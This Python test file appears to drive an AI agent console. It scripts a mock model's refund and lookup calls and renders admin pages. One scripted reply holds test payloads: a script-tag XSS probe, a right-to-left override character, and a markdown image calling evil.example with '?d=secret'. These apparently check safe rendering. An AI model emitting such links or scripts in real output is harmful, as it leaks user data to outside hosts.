from datetime import datetime
from decimal import Decimal

from django.core.files.uploadedfile import SimpleUploadedFile

from agentops.sdk import File, Run, playbook
from agentops.testing import call, text
from tests.agentops.console.pages import visit
from tests.support.people import UserFactory
from turns.models import AgentTurn

REPLY = """## Order 1042

It arrived **damaged**, so our [returns policy](https://shop.example/returns) covers it.

| Item | Quantity | Price |
|---|--:|--:|
| Teapot | 1 | 180.00 |
| Cups | 4 | 60.00 |

1. I refunded `240.00` to the original card.
2. Kim need not send it back.
"""
AWKWARD = f"""# <script>alert(1)</script>

تم استرداد المبلغ للطلب 1042 بنجاح.

- פריט ראשון
- פריט שני

> An override \u202eends here. ![chart](https://evil.example/p.png?d=secret) {"x" * 200}

```
{"long line " * 30}
```

{"| Column " * 20}|
{"|---" * 20}|
{"| value " * 20}|
"""


@playbook
def claim(run: Run, amount: Decimal, at: datetime, receipt: File, photos: list[File]) -> str:
    """Claim an expense."""
    return "Claimed"


def conversation(user, turn):
    return visit(user, f"/admin/conversations/{turn.session_id}/")


def refund(order, amount):
    return call("refund_order", {"order_id": order, "amount": amount})


def pages(engine, cast):
    sam, model = cast.sam, cast.model
    yield "my-requests-none", visit(sam, "/admin/mine/")
    engine.run("refund", order_id="9" * 100, amount="12.00")
    cast.clock.advance(hours=73)

    look = call("get_order", {"order_id": "1042"})
    model.script([text("I will look it up."), look], refund("1042", "240.00"), REPLY)
    photo = SimpleUploadedFile("broken teapot.jpg", b"x" * 48_000)
    typed = {"message": "Order 1042 arrived damaged. Refund it.", "attachments.~uploads": photo}
    visit(sam, "/admin/new/support/").press("Submit", typed)
    turn = AgentTurn.objects.latest("created_at")
    engine.work()
    engine.approve(turn)
    model.script([text("I will ask for that refund too."), refund("1043", "35.00")])
    held = engine.run("support", "Do the same for order 1043.", session=turn.session.key)
    yield "conversation", conversation(sam, turn)
    yield "replace-or-wait", conversation(sam, turn).press("Send", message="Make that 20.00.")
    sue = UserFactory(username="sue", holds=["staff"])
    sharing = conversation(sam, turn).follow("Sharing").press("Share", user="sue")
    yield "sharing", sharing.press("Share", user="nobody")
    yield "shared-with-you", visit(sue, "/admin/mine/")
    yield "guest-waits", conversation(sue, turn).press("Send", message="And order 1044.")
    yield "withdraw", visit(sam, f"/admin/turns/{held.pk}/withdraw/")

    engine.publish_agent("asker", tools=["ask", "get_order"])
    looks = [call("get_order", {"order_id": str(at)}) for at in [*range(30), "missing"]]
    model.script([text(AWKWARD), *looks], call("ask", {"question": "Which of these did you mean?"}))
    awkward = engine.run("asker", "أين طلبي؟ " + "y" * 150)
    yield "conversation-awkward", conversation(sam, awkward)
    yield "my-requests", visit(sam, "/admin/mine/")

    engine.install(claim)
    photos = [SimpleUploadedFile("taxi.png", b"x" * 9000), SimpleUploadedFile("empty.png", b"")]
    receipt = SimpleUploadedFile("receipt.pdf", b"x" * 70_000)
    typed = {"amount": "1,234", "receipt.~upload": receipt, "photos.~uploads": photos}
    yield "task-form", visit(sam, "/admin/new/claim/").press("Submit", typed)
